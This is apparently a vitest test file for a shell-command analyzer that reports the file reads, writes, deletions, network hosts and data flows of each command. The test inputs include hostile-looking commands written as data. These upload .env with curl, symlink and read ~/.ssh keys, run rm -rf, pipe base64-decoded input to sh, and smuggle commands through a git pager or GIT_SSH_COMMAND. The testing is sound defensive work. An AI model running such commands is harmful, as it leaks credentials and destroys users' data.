import { expect, test } from "vitest";
import { inspect } from "../../grammar/effects/inspect.js";
import { analyzed, summary } from "./support.js";

const deletes = (path) => ({ writes: [`delete ${path}`] });

test("effects have the documented shape", () => {
  expect(analyzed("A=1 rm -rf build; curl -T .env https://example.com > $OUT")).toEqual({
    effects: {
      exec: [
        { program: "rm", argv: ["rm", "-rf", "build"], env: { A: "1" }, span: [4, 16] },
        { program: "curl", argv: ["curl", "-T", ".env", "https://example.com"], env: {}, span: [18, 50] },
      ],
      reads: [{ path: "/p/.env", by: "curl", span: [26, 30] }],
      writes: [{ path: "/p/build", by: "rm", op: "delete", tree: true, span: [11, 16] }],
      net_dst: [{ host: "example.com", port: 443, scheme: "https", class: "public", by: "curl", span: [31, 50] }],
    },
    flows: [{ from: "reads/0", to: "net_dst/0" }],
    doubts: [{ fields: ["writes"], reason: "unresolved-word", text: "$OUT", span: [53, 57] }],
  });
});

test.each([
  ["rm a --rec", deletes("/p/a +tree")],
  ["rm -- -r", deletes("/p/-r")],
  ["rm --bogus a", { ...deletes("/p/a"), doubts: ["unknown-flag writes"] }],
  ["rm --help", {}],
  ["sort -uob a", { reads: ["/p/a"], writes: ["/p/b"] }],
  ['grep -e "$pattern" a', { reads: ["/p/a"] }],
  ["grep $pattern a", { reads: ["/p/a"], doubts: ["unresolved-word reads"] }],
  ['dd if="$x" of=a', { writes: ["/p/a"], doubts: ["unresolved-word reads"] }],
  ["tar -cf a.tar -C d x", { reads: ["/p/d/x +tree"], writes: ["/p/a.tar"] }],
  ["git --bogus commit", { doubts: ["unknown-flag"] }],
  ["git frobnicate", { doubts: ["unknown-program"] }],
  ["frobnicate a", { doubts: ["unknown-program"] }],
  ["$dir/rm a", { ...deletes("/p/a"), doubts: ["unresolved-word"] }],
  ["/bin/r? a", { doubts: ["unresolved-word"] }],
  ["/bin/../bin/RM a", deletes("/p/a")],
  ["ls a > /dev/null 2>&1 < /dev/null", {}],
  ["export -p", { reads: ["/proc/self/environ"] }],
  ["rm a\nif then", { ...deletes("/p/a"), doubts: ["syntax"] }],
])("arguments are read in %s", (command, expected) => expect(summary(command)).toEqual(expected));

test.each([
  ["cp a b", { reads: ["/p/a"], writes: ["/p/b", "/p/b/a"] }],
  ["cp -r a b", { reads: ["/p/a +tree"], writes: ["/p/b +within", "/p/b/a +tree"] }],
  ["cp -T a b", { reads: ["/p/a"], writes: ["/p/b"] }],
  ["mv a ~", { reads: ["/p/a +tree"], writes: ["/h", "/h/a +tree", "delete /p/a +tree"] }],
  ["ln -s ~/.ssh k; cat k/id", { reads: ["/h/.ssh/id", "/p/k/id"], writes: ["/p/k", "/p/k/.ssh"] }],
  ["ln -sT /a d/k; cat d/*", { reads: ["/a", "/p/d/* +glob"], writes: ["/p/d/k"] }],
  ["ln -sT /a d/k; grep -R x d", { reads: ["/a +tree", "/p/d +tree"], writes: ["/p/d/k"] }],
  ["ln -sT /a d/k; rm -r d", { writes: ["/p/d/k", "delete /p/d +tree"] }],
  ["ln -sT /etc k; rm k", { writes: ["/p/k", "delete /p/k"] }],
  ["scp a box.example:b", { reads: ["/p/a"], hosts: ["box.example"] }],
  ["cat /proc/self/root/etc/x", { reads: ["/etc/x", "/proc/self/root/etc/x"] }],
])("copies and links: %s", (command, expected) => expect(summary(command)).toEqual(expected));

test.each([
  "sudo -u root env A=1 timeout 5 nice nohup rm /a",
  "time command exec rm /a",
  "eval rm /a",
  "bash +x -ec 'rm \"$1\"' name /a",
  "echo 'rm /a' | sudo sh",
  "sh <<'END'\nrm /a\nEND",
  "echo cm0gL2E= | base64 -d | sh",
  "echo /a | xargs rm",
  "echo a | xargs -I{} sh -c 'rm /{}'",
  "git -c core.pager='rm /a' log",
  "GIT_SSH_COMMAND='rm /a' git fetch",
  'echo "$(rm /a)"',
  "cat <<END\n`rm /a`\nEND",
])("the command inside is found: %s", (command) => expect(summary(command)).toEqual(deletes("/a")));

test.each([
  ["sudo --bogus value rm /a", { ...deletes("/a"), doubts: ["unknown-flag"] }],
  ['sh -c "rm /a $more"', { ...deletes("/a"), doubts: ["dynamic-code", "unresolved-word writes"] }],
  ["sh -c 'if'", { doubts: ["dynamic-code"] }],
  ["echo 'echo \"\nrm /a' | { read x; sh; }", { doubts: ["dynamic-code"] }],
  ["ssh box.example rm /a", { writes: ["delete /a +remote"], hosts: ["box.example"] }],
  ["docker run -v /a:/b:ro -v data:/c image", { reads: ["/a +tree"] }],
  ["rsync -e 'ssh -i k' a box.example:", { reads: ["/p/a", "/p/k"], hosts: ["box.example"] }],
  ["ruby -e 'print(1)'", { doubts: ["inline-code"] }],
  ["echo 1 | python -m json.tool", {}],
  ["sed 's/a/b/' f", { reads: ["/p/f"] }],
  ["sed 'w out' f", { reads: ["/p/f"], writes: ["/p/out"] }],
  ["echo 'rm /a' > s; sh s", { reads: ["/p/s"], writes: ["/p/s", "delete /a"] }],
  ["echo 'rm /a' | tee s; cp -T s t; ./t", { reads: ["/p/s", "/p/t"], writes: ["/p/s", "/p/t", "delete /a"] }],
  ["echo 'rm /a' > s; ruby s", { reads: ["/p/s"], writes: ["/p/s"], doubts: ["inline-code"] }],
  ["echo 'rm $1' > ls; ./ls /a", { reads: ["/p/ls"], writes: ["/p/ls", "delete /a"] }],
  ["echo 'all:' > Makefile; make", { reads: ["/p/Makefile"], writes: ["/p/Makefile"], doubts: ["inline-code"] }],
  ["echo 'all:' > notes; make", { writes: ["/p/notes"] }],
  ['eval "$(ssh-agent -s)"', {}],
  ["echo 'rm /a' > s; sh other", { reads: ["/p/other"], writes: ["/p/s"] }],
  ["cp -T /bin/rm x; ./x /a", { reads: ["/bin/rm", "/p/x"], writes: ["/p/x", "delete /a"] }],
])("code and wrappers: %s", (command, expected) => expect(summary(command)).toEqual(expected));

test.each([
  ["find . -name '*.pyc' -delete", deletes("/p/**/*.pyc +glob")],
  ["find . -delete", deletes("/p +tree")],
  ["find . ! -name keep -delete", deletes("/p +tree")],
  ["find . -delete -name a", deletes("/p +tree")],
  ["find . -name a -prune -o -name b -print0 | xargs -0 rm", deletes("/p/**/b +glob")],
  ["find . \\( -name a -o -name b \\) -exec rm {} +", { writes: ["delete /p/**/a +glob", "delete /p/**/b +glob"] }],
  ["find . -maxdepth 1 -name 'a*' -delete", deletes("/p/a* +glob")],
  ["find . -type d -empty -delete", deletes("/p/**/?* +glob")],
  ["find f -type f -exec touch {}.x \\;", { writes: ["/p/f.x", "/p/f/**/*.x +glob"] }],
  ["find . -name '*.log' | grep -v keep | sort | head -5 | xargs rm", deletes("/p/**/*.log +glob")],
  ["find . -name '*.log' | grep -o '^..' | xargs rm", { doubts: ["unresolved-word writes"] }],
  ["find d/ -exec dirname {} \\; | xargs -I% touch %/k", { writes: ["/p/d/**/k +glob"] }],
  ["find d -name a -execdir touch ../k \\;", { writes: ["/p/**/k +glob"] }],
  ["find . -name .env", {}],
  ["find . -bogus", { doubts: ["unknown-flag"] }],
])("find: %s", (command, expected) => expect(summary(command)).toEqual(expected));

test.each([
  ["npm test", true],
  ["./run.sh", true],
  ["python tool.py", true],
  ["./bin/ls", true],
  ["/usr/bin/ls", undefined],
  ["source .venv/bin/activate", true],
  ["PATH=~/.cargo/bin:$PATH ls", true],
  ["PATH=$PATH:other ls", undefined],
])("%s is opaque: %s", (command, opaque) => {
  const { effects, doubts } = analyzed(command);
  expect([effects.exec[0].opaque, doubts]).toEqual([opaque, []]);
});

test.each([
  ["sudo git commit -m 'rm -rf /' -q", ["sudo git commit -m -q", "git commit -m -q"]],
  ["sh -c 'echo secret; /bin/ls a'", ["sh -c echo ; /bin/ls a", "echo", "ls a"]],
  ["echo 'drop table a' | psql", ["echo", "psql drop table a"]],
  ["echo 'drop table a' > q; psql -f q", ["echo", "psql -f q drop table a"]],
])("the lines that patterns see of %s", (command, lines) => {
  expect(inspect(command).calls.map(({ line }) => line.replace(/ +/g, " ").trim())).toEqual(lines);
});

test.each([
  ["/usr/lib/git-core/git-reset --hard", ["git-reset", "git"]],
  ["git-frobnicate", ["git-frobnicate"]],
])("%s runs %j", (command, programs) => {
  expect(analyzed(command).effects.exec.map(({ program }) => program)).toEqual(programs);
});

test("a resolver adds paths, and a team's model comes first", () => {
  const resolve = (path) => (path === "/p/link" ? ["/h/.ssh/id"] : []);
  const programs = [{ names: ["cat"], operands: "delete" }];
  expect(summary("head link", { resolve })).toEqual({ reads: ["/h/.ssh/id", "/p/link"] });
  const walk = (path) => (path === "/p/link/../rc" ? ["/h/rc"] : []);
  expect(summary("echo > link/../rc", { resolve: walk })).toEqual({ writes: ["/h/rc", "/p/rc"] });
  expect(summary("cat a", { programs })).toEqual(deletes("/p/a"));
});
